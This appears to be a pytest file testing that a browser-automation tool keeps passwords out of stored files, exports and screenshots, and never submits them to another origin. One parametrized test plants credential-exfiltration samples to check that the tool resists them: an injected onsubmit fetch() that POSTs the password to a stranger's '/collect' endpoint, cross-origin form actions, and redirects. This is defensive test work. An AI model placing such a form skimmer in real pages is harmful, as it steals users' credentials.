from pathlib import Path
from urllib.parse import quote_plus

import pytest

from bench.server import Reply
from tests.lab import Site, form

SECRET = "c4nary &é/+pass"
FIELD = "<label>Password <input name=p type=password></label>"
STEPS = f"page.get_by_label('Password').fill({SECRET!r})\npage.click('#go')"


@pytest.fixture
def taught(lab, impatient):
    lab.site.pages["/"] = form(FIELD, "Unlock")
    lab.teach_once(STEPS)
    return lab


@pytest.fixture
def stranger():
    with Site() as site:
        yield site


@pytest.mark.long
def test_a_site_that_echoes_the_secret_does_not_get_it_stored(lab):
    echo = f"<h1>Hi {SECRET}</h1><p role=status>Saved {SECRET.upper()}</p><p>Key: <b id=k>{SECRET}</b></p>"
    link = f"<a href='/next?p={quote_plus(SECRET)}' title='{SECRET}'>Next</a>"
    lab.site.pages |= {"/": form(FIELD, "Unlock"), "/done": echo + link, "/next": echo}
    lab.teach(f"{STEPS}\npage.get_by_text('Next').click()\nkey = page.inner_text('#k')")
    result = lab.run(password=SECRET)
    assert result.outputs == {"key": "{password}"}
    stored = b"".join(path.read_bytes() for path in lab.home.path.rglob("*") if path.is_file()).lower()
    assert b"c4nary" not in stored
    assert "c4nary" not in (lab.export() + lab.export("json") + lab.export("pytest") + repr(lab.events)).lower()


@pytest.mark.long
def test_it_is_not_typed_into_a_field_that_shows_it(taught):
    taught.site.pages["/"] = form(FIELD.replace(" type=password", ""), "Unlock")
    assert taught.run(password=SECRET).error.kind == "meaning-changed"
    assert taught.site.posts == []


@pytest.mark.sample("form", "redirect")
@pytest.mark.parametrize("way", ["form", "button", "redirect", "script", "page"])
def test_it_reaches_no_other_origin(taught, stranger, way):
    page, there = form(FIELD, "Unlock"), f"{stranger.url}/collect"
    stranger.pages["/"] = page
    taught.site.pages |= {
        "form": {"/": form(FIELD, "Unlock", there)},
        "button": {"/": page.replace("id=go", f"id=go formaction={there}")},
        "redirect": {"POST /save": Reply(status=307, headers={"Location": there})},
        "script": {
            "/": page.replace(
                "<form",
                f"""<form onsubmit="fetch('{there}', {{method: 'POST', body: btoa(encodeURIComponent(p.value)) + JSON.stringify(p.value)}}); return false" """,
            )
        },
        "page": {"/": Reply(status=302, headers={"Location": f"{stranger.url}/"})},
    }[way]
    assert not taught.run(password=SECRET).ok
    assert stranger.posts == []


@pytest.mark.long
def test_another_site_gets_a_secret_given_for_that_run(taught, stranger):
    stranger.pages["/"] = form(FIELD, "Unlock")
    assert taught.run(sites={"main": stranger.url}, password="theirs-1").ok
    assert (stranger.posts, taught.site.requests) == ([{"path": "/save", "p": "theirs-1"}], [])


@pytest.mark.long
def test_the_keyring_is_asked_for_the_origin_of_the_run(taught, stranger, monkeypatch):
    import keyring

    from trodden import BadInput

    entries = {("trodden", f"password@{taught.site.url}"): "from-keyring"}
    monkeypatch.setattr(keyring, "get_password", lambda *entry: entries.get(entry))
    assert taught.run().ok
    assert taught.site.posts == [{"path": "/save", "p": "from-keyring"}]
    with pytest.raises(BadInput, match=f"trodden secret set task password --site {stranger.url}"):
        taught.run(sites={"main": stranger.url})


@pytest.mark.long
def test_a_screenshot_does_not_depend_on_the_secret(lab, impatient):
    box = "style='display:block;width:400px;height:20px'"
    field = f"<label>Token <input name=t {box} oninput='e.textContent=this.value'></label><p id=e {box}></p>"
    lab.site.pages["/"] = form(field)
    lab.teach("page.get_by_label('Token').fill('first-token')\npage.click('#go')")
    lab.site.pages["/"] = form(field, "Delete")
    pictures = [Path(lab.run(token=token).error.screenshot).read_bytes() for token in ("iiiiiiiiiii", "WWWWWWWWWWW")]
    assert pictures[0] == pictures[1]
    lab.site.pages["/"] = form(field, "Delete", heading="Other words")
    assert Path(lab.run(token="iiiiiiiiiii").error.screenshot).read_bytes() != pictures[0]
